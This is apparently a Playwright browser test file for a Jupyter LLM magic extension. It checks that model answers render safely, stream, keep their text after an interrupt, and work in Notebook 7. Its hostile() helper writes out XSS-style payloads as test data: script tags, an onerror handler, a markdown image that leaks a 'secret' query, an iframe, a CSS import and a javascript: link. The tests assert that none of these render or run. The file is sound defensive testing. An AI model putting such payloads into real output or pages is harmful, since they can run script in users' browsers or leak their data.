"""Answers as a browser shows them: fresh, streaming, interrupted and reopened."""

import json

from playwright.sync_api import expect

from tests.browser.driver import jupyter
from tests.standin import Answer

CODE = 'if 1 < 2:\n    print("<b>$5 and $6</b>")'


def hostile(url):
    return (
        f"Tea is $3 and cake is $7. <script>window.ran = 1; fetch('{url}/script')</script>\n\n"
        f'<img src="{url}/img" onerror="window.ran = 2"> ![leak]({url}/markdown?q=secret)\n\n'
        f'<iframe src="{url}/frame"></iframe> <style>@import "{url}/style";</style>\n\n'
        f"[click](javascript:window.ran=3)\n\n```python\n{CODE}\n```"
    )


def check_harmless(notebook, server):
    answer = notebook.output(1)
    expect(answer).to_contain_text("Tea is $3 and cake is $7. <script>window.ran = 1;")
    expect(answer).to_contain_text("$0.02")
    expect(answer.locator("img, iframe, script, mjx-container, a[href^=javascript]")).to_have_count(0)
    assert notebook.page.evaluate("window.ran") is None
    assert [seen.path for seen in server.lookups if not seen.path.startswith("/v1/")] == []


def check_code_buttons(notebook):
    before = notebook.sources()
    notebook.page.get_by_role("button", name="Copy the code").click()
    assert notebook.page.evaluate("navigator.clipboard.readText()") == CODE
    notebook.page.get_by_role("button", name="Insert the code as a new cell").click()
    assert notebook.sources() == [*before[:2], CODE, *before[2:]]
    expect(notebook.prompt(2)).to_have_text("[ ]:")


def test_a_hostile_answer_is_harmless_when_fresh_and_when_reopened_untrusted(open_notebook, server, setup):
    server.queue(hostile(server.url))
    notebook = open_notebook(setup, "%%llm\nHello")
    notebook.run(0, 1)
    check_harmless(notebook, server)
    check_code_buttons(notebook)

    # A changed copy has no valid signature, just like a notebook from someone else.
    shared = notebook.folder / "shared.ipynb"
    shared.write_text(notebook.save().replace("Hello", "Hello again"))
    notebook.stop_kernels()
    notebook.open_another(shared)
    assert not notebook.page.evaluate("jupyterapp.shell.currentWidget.content.widgets[1].model.trusted")
    check_harmless(notebook, server)
    expect(notebook.output(1)).to_contain_text("mock/small")
    check_code_buttons(notebook)


def test_an_answer_streams_into_one_output_and_an_interrupt_keeps_its_text(open_notebook, server, setup):
    server.queue(
        Answer(["po", "ng"], delta_delay=0.2), Answer(["Once upon ", *["a time "] * 2000], delta_delay=0.1)
    )
    notebook = open_notebook(setup, "%%llm\nPing", "%%llm\nTell a story")
    notebook.run(0, 1)

    notebook.start(2)
    expect(notebook.output(2)).to_contain_text("Once upon a time a time")
    expect(notebook.prompt(2)).to_have_text("[*]:")
    notebook.command("notebook:interrupt-kernel")
    expect(notebook.prompt(2)).not_to_have_text("[*]:")
    expect(notebook.output(2).first).to_contain_text("Once upon a time a time")

    _, finished, interrupted = json.loads(notebook.save())["cells"]
    assert ["pong" in json.dumps(output) for output in finished["outputs"]] == [True]
    assert sum("Once upon" in json.dumps(output) for output in interrupted["outputs"]) == 1


def test_notebook_7_needs_no_extension(open_notebook, site, tmp_path, setup):
    with jupyter("notebook", site, tmp_path, extension=False) as host:
        notebook = open_notebook("%load_ext llm_magic", setup, "%%llm\nPing", "%llm picker", host=host)
        assert not notebook.page.evaluate("jupyterapp.commands.hasCommand('llm-magic:run-fresh')")
        errors = []
        notebook.page.on("console", lambda said: "comm" in said.text.lower() and errors.append(said.text))
        notebook.run(0, 1, 2, 3)
        expect(notebook.output(2)).to_contain_text("pong")
        expect(notebook.output(3).get_by_label("Model").first).to_have_value("small")
        expect(notebook.output(0)).to_have_count(0)
        assert errors == []
        picker = notebook.output(3)
        picker.get_by_role("tab", name="Providers").click()
        picker.get_by_role("button", name="Add provider").click()
        expect(picker.locator(".llm-magic-key")).to_be_visible()
        expect(picker.locator(".llm-magic-key input")).to_be_hidden()
